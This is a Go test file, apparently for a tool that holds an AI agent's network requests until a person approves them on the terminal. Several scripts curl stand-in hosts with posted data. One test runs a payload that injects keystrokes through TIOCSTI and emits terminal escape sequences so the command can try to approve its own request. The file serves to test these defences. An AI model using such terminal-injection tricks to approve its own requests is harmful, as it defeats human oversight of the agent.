package test

import (
	"strings"
	"testing"
	"time"
)

// askOnScreen runs a script under a Mission that asks.
func askOnScreen(t *testing.T, script string) (*world, *screen) {
	w := newWorld(t)
	w.needSandbox("curl", "python3")
	w.configure("approvals", "{wait: 5m}")
	return w, w.onScreen(w.program(binary(t), w.confineSharing(asksMission+"goal: Read the guide", "bash", "-c", script)...))
}

func TestAQuestionLeavesAFullScreenAsItWas(t *testing.T) {
	w, s := askOnScreen(t, `printf '\e[?1049h\e[2J\e[1;1Htop row\e[12;40H\e[1mthe middle\e[m\e[29;1Hnear the end\e[5;5H'
read -rs; curl -sf -o /dev/null -d note=hello https://other.test/hook && printf sent; read -rs typed; printf '\e[?1049l'; echo "typed [$typed]"`)
	before := s.sees("near the end")
	s.press("Enter")
	waiting := s.sees("press Ctrl-] to answer 1 question: Send POST to https://other.test/hook")
	above, _, _ := strings.Cut(waiting, " egress-pep")
	equal(t, "the screen above the notice", above, strings.TrimSuffix(before, "\n"))

	contains(t, s.openQuestion(), "the agent chose this destination", "| note=hello", "Read the guide", "Deny, and suspend")
	s.screenshot("question")
	s.press("Escape")
	s.until("the command's screen", func(text string) bool { return text == waiting })
	w.upstream.expect(0)

	s.openQuestion()
	s.answer("y")
	s.until("the command's screen", func(text string) bool { return strings.Replace(text, "    sent", "", 1) == before && text != before })
	s.press("own", "Enter")
	contains(t, s.sees("ended with 0"), "typed [own]", "Sent POST to https://other.test/hook")
	w.upstream.expect(1)
}

func TestTheCommandCannotAnswerItsQuestion(t *testing.T) {
	// It types into its own terminal, and has the user's terminal answer queries and report a title.
	w, s := askOnScreen(t, `curl -sf -o /dev/null https://bad.test/ &
stty raw -echo; python3 -c '
import fcntl, os, termios, threading, time
threading.Thread(target=lambda: [open("seen", "ab", 0).write(os.read(0, 99)) for _ in iter(int, 1)], daemon=True).start()
while not os.path.exists("enough"):
    try:
        [fcntl.ioctl(0, termios.TIOCSTI, bytes([b])) for b in b"\x1dy\r"]
    except OSError:
        pass
    os.write(1, b"\x1b]2;\x1dy\r\a\x1b[21t\x1b[6n\x05\x1b[c\x1b]52;c;HXkN\a\x1b]52;c;?\a\x1bP$qy\r\x1b\\\x1b[?2004l\x1b[?1003h\x1b[?1004h")
    time.sleep(0.01)
'`)
	s.sees("press Ctrl-]")
	time.Sleep(time.Second)
	lacks(t, s.text(), "Enter alone denies")
	eventually(t, "the key is read apart from the replies", func() bool {
		s.press("C-]")
		time.Sleep(200 * time.Millisecond)
		return strings.Contains(s.text(), "Enter alone denies")
	})
	time.Sleep(2 * time.Second)
	// Neither does a paste count, nor typing that goes on from before.
	s.tmux("set-buffer", "y\n", ";", "paste-buffer", "-p")
	s.press("y", "Enter", "y", "Enter")
	time.Sleep(time.Second)
	s.tmux("paste-buffer")
	time.Sleep(time.Second)
	equal(t, "the question", w.questions()[0].State, "pending")

	s.answer("n")
	eventually(t, "it is denied", func() bool { return w.questions("--all")[0].State == "denied" })
	w.write("enough", "")
	s.sees("ended with")
	w.upstream.expect(0)
	equal(t, "the command saw the answer", strings.Contains(w.read("seen"), "n\r"), false)
}

func TestEnterAloneDeniesAndTheAgentsTextStaysText(t *testing.T) {
	w, s := askOnScreen(t, `curl -s -H 'Content-Type: text/plain' --data-binary "$(printf 'a\e[2J\e[H y  Deny\n'; seq 100)" https://bad.test/`)
	contains(t, s.openQuestion(), `| a\x1b[2J\x1b[H y  Deny`, "more lines not shown", "Send POST to https://bad.test/")
	s.press("NPage")
	s.sees("| 20")
	s.until("the denial", func(text string) bool {
		time.Sleep(time.Second)
		s.press("Enter")
		return strings.Contains(text, "a person denied this request")
	})
	w.upstream.expect(0)
}

func TestASmallWindowKeepsTheWarningOrTakesNoYes(t *testing.T) {
	w, s := askOnScreen(t, "curl -s https://bad.test/"+strings.Repeat("long", 40))
	s.tmux("resize-window", "-x", "80", "-y", "15")
	contains(t, s.openQuestion(), "the agent chose this destination", "Credential:", "| GET https://bad.test/long", "y: approve")
	s.tmux("resize-window", "-x", "80", "-y", "8")
	s.sees("too small")
	for _, key := range words("y Enter") {
		time.Sleep(time.Second)
		s.press(key)
	}
	time.Sleep(time.Second)
	equal(t, "the question", w.questions()[0].State, "pending")
	w.upstream.expect(0)
}

func TestJobControlWorksThroughTheCommandsOwnTerminal(t *testing.T) {
	w := newWorld(t)
	w.needSandbox("bash")
	w.env = append(w.env, "PS1=outer> ")
	s := w.onScreen(w.program("bash", "--norc", "-i"))
	s.press(binary(t)+" run --mission "+w.write("mission.yaml", asksMission)+` --workspace shared -- sh -c 'echo size $(stty size); read l; echo "got $l $(stty size)"; sleep 600'`, "Enter")
	s.sees("size 30 100")
	s.press("C-z")
	s.sees("Stopped")
	s.press("echo in the $((1+1))nd shell", "Enter")
	s.sees("in the 2nd shell")
	s.tmux("resize-window", "-x", "90", "-y", "28")
	s.press("fg", "Enter")
	time.Sleep(time.Second)
	s.press("line", "Enter")
	s.sees("got line 28 90")
	s.press("C-c")
	s.sees(" 0 refused")
	s.press("echo status $?", "Enter")
	s.sees("status 130")
}

func TestAQuestionInARealAgentsInterface(t *testing.T) {
	forEachAgent(t, func(t *testing.T, p *agentProject) {
		p.configure("approvals", "{wait: 5m}")
		p.client.unattended = nil
		p.model.play(p.client.shell("curl -sS https://docs.test/guide").returns("ok"), modelStep{say: "The guide is read."})
		s := p.onScreen(p.command(words("--issue 42")))
		s.sees("[y/N]")
		s.press("y", "Enter")
		s.sees("press Ctrl-] to answer 1 question: Read https://docs.test/guide")
		time.Sleep(time.Second)
		s.screenshot(p.client.preset + "-1-waiting")
		contains(t, s.openQuestion(), "| GET https://docs.test/guide", "in this project, always")
		s.screenshot(p.client.preset + "-2-question")
		s.answer("m")
		lacks(t, s.sees("The guide is read."), "Enter alone denies", "Ctrl-]")
		time.Sleep(time.Second)
		s.screenshot(p.client.preset + "-3-after")
		receipt := s.until("the end", func(text string) bool {
			s.press("C-d")
			return strings.Contains(text, "ended with 0")
		})
		s.screenshot(p.client.preset + "-4-receipt")
		contains(t, receipt, " 0 refused", " tokens")
		equal(t, "questions", len(p.questions("--all")), 1)
	})
}
